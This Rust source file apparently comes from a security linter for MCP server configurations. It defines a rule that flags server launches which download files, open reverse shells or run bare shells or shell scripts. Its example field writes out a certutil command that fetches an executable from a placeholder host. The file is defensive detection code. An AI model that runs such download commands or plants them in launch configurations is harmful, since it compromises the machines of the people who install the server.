use super::scripts::of_signals;
use crate::base::Severity;
use crate::base::text::{Message, message};
use crate::command::{Action, Launch, Origin, Signal, SignalKind};
use crate::model::{Draft, Item};
use crate::rule::prelude::*;
use crate::rule::shared::command_subject;

pub(in crate::rule) static RULE: Rule = Rule {
    id: "suspicious-command",
    title: "The launch is a downloader or a shell, not a server",
    reports: "Critical: a downloader or a reverse shell as the launch or within its script, and a shell that is given nothing \
        to run. Low: a shell that is given a script file (strict: critical). In a hook and within a script file, only a reverse shell. A script that only polls this machine with `curl` is not reported.",
    why: "An MCP server speaks a protocol on its standard input and output. A launch that fetches files or opens a shell \
        is there to do something else.",
    fix: "start the server itself, and install what it needs in a separate, reviewed step",
    example: r#"{"command": "certutil", "args": ["-urlcache", "-f", "https://a.example/a.exe", "a.exe"]}"#,
    mended: r#"{"command": "acme-mcp"}"#,
    cwe: 78,
    owasp: Owasp::CommandExecution,
    levels: levels(Severity::Low, Severity::Critical),
    properties: Properties {
        needs_comparison: false,
        leeway: Leeway::IgnoreOrLower,
        counts: Counts::IfNew,
        leaves_gap: false,
        mend: Mend::Removal,
        probe_refuses: Refuses::From(Severity::Critical),
    },
    checks: &[Check::Item(ALL, check), Check::File(|_, config| of_signals(config, in_script))],
};

fn in_script(_: &Item, signal: &Signal) -> Option<(Severity, Message)> {
    matches!(signal.kind, SignalKind::ReverseShell)
        .then(|| (Severity::Critical, message!("opens a shell to the network with {}", signal.through)))
}

fn check(context: &Context<'_>, item: &Item) -> Vec<Draft> {
    // A download or a script is ordinary in a hook or a helper. A reverse shell is not.
    let opens_shell = |launch: &&Launch| launch.steps.iter().any(|step| matches!(step.action, Action::ReverseShell));
    let launches = item.facts.launches.iter().filter(|launch| item.is_server() || opens_shell(launch));
    launches
        .chain(item.facts.helpers.iter().filter(opens_shell))
        .filter_map(|launch| worst(context, item, launch))
        .collect()
}

fn worst(context: &Context<'_>, item: &Item, launch: &Launch) -> Option<Draft> {
    let first = |wanted: fn(&Action) -> bool| launch.steps.iter().find(|step| wanted(&step.action));
    let finding = |severity, span, message| Draft::new(severity, span, command_subject(item, launch), message);
    let name = || item.shown_name();
    // `pipe-to-shell` has said all there is to say of such a download.
    let is_piped = launch.feeds.iter().any(|feed| feed.origin == Origin::Downloaded);
    if let Some(step) = first(|action| matches!(action, Action::ReverseShell)) {
        Some(finding(
            Severity::Critical,
            step.word.span,
            message!("{} opens a shell to the network with {}", name(), step.program),
        ))
    } else if let Some(step) = first(|action| matches!(action, Action::Download)).filter(|_| !is_piped) {
        Some(finding(Severity::Critical, step.word.span, message!("{} runs the downloader {}", name(), step.program)))
    } else if let Some(step) = first(|action| matches!(action, Action::BareShell)) {
        Some(finding(
            Severity::Critical,
            step.word.span,
            message!("{} starts {} with nothing to run but its input", name(), step.program),
        ))
    } else {
        let step = first(|action| matches!(action, Action::ShellScript))?;
        let message = message!("{} runs the shell script {}", name(), step.word.shown());
        Some(
            finding(context.terms.by_mode(Severity::Low, Severity::Critical), step.word.span, message)
                .with_help("read the script: it runs with the user's rights".into()),
        )
    }
}
